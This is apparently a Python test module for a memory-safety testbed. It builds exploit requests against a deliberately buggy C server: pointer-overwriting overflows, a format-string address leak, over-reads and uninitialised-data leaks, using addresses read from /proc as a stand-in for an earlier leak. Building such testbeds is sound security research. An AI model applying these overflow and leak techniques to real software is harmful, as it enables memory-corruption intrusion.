"""For each row of docs/attacks.md: the bug in bugs.c, and the requests that do and don't use it."""

import struct
from dataclasses import dataclass
from pathlib import Path
from typing import Callable

from testbed.checks import call, need

GREETING = b"hello"
SECRET = b"the planted secret"
NAME = b"n" * 16
WORD = struct.Struct("P")


class Leader:
    """The server's own addresses, which stand in for an earlier leak."""

    def __init__(self, program, pid):
        self.proc = Path(f"/proc/{pid}")
        self.base = next(int(line.partition("-")[0], 16)
                         for line in (self.proc / "maps").read_text().splitlines()
                         if line.endswith(str(program)))
        symbols = call(need("nm"), "--defined-only", program).decode().splitlines()
        self.offsets = {name: int(value, 16) for value, _, name in map(str.split, symbols)}

    def address(self, symbol):
        return self.base + self.offsets[symbol]

    def pointer(self, symbol):
        return WORD.pack(self.address(symbol))

    def heap_pointer(self):
        """It points at the secret."""
        with open(self.proc / "mem", "rb", buffering=0) as memory:
            memory.seek(self.address("secret"))
            return memory.read(WORD.size)


@dataclass(frozen=True)
class Attack:
    bug: str
    trigger: Callable[[Leader], bytes]
    # What the reply holds if it works. Without that, it works if the marker file appears.
    loot: Callable[[Leader], bytes] | None = None
    plain: bytes = GREETING


def over_read(offset, count, loot, bug="over-read"):
    return Attack(bug, lambda _: bytes([offset, count]), loot, bytes([0, len(GREETING)]))


ATTACKS = {
    "stack-overflow": Attack("stack-overflow", lambda leader: NAME + leader.pointer("mark") * 4),
    "heap-overflow": Attack("heap-overflow", lambda leader: NAME * 2 + leader.heap_pointer(),
                            lambda _: SECRET),
    "use-after-free": Attack("use-after-free", lambda leader: NAME + leader.pointer("mark")),
    "function-pointer": Attack("function-pointer", lambda leader: NAME + leader.pointer("mark")),
    "function-pointer-send": Attack("function-pointer",
                                    lambda leader: NAME + leader.pointer("reveal"),
                                    lambda _: SECRET),
    "function-pointer-byte": Attack("function-pointer",
                                    lambda leader: NAME + leader.pointer("mark")[:1]),
    "function-pointer-half": Attack("function-pointer",
                                    lambda leader: NAME + leader.pointer("mark")[:4]),
    "data-pointer-half": Attack("data-pointer", lambda leader: NAME + leader.heap_pointer()[:4],
                                lambda _: SECRET),
    "neighbour": Attack("neighbour", lambda _: NAME + b"\1"),
    "format-string": Attack("format-string", lambda _: b"%016lx" * 16,
                            lambda leader: b"%016x" % leader.address("greet")),
    "over-read-code": over_read(len(NAME), WORD.size, lambda leader: leader.pointer("greet")),
    "over-read-heap": over_read(len(NAME) + WORD.size, WORD.size, Leader.heap_pointer),
    "over-read-text": over_read(len(NAME) + 2 * WORD.size, len(SECRET), lambda _: SECRET),
    "uninitialised": Attack("uninitialised", lambda _: bytes([2 * len(NAME)]), Leader.heap_pointer,
                            bytes([len(GREETING)])),
    "heap-neighbour": Attack("heap-neighbour", lambda _: NAME * 2 + b"\1"),
    "use-after-free-flag": Attack("stale-flag", lambda _: NAME + b"\1"),
    "over-read-block": over_read(3 * len(NAME), len(SECRET), lambda _: SECRET, "heap-over-read"),
    "uninitialised-text": Attack("stale-text", lambda _: bytes([3 * len(NAME)]), lambda _: SECRET,
                                 bytes([len(GREETING)])),
}
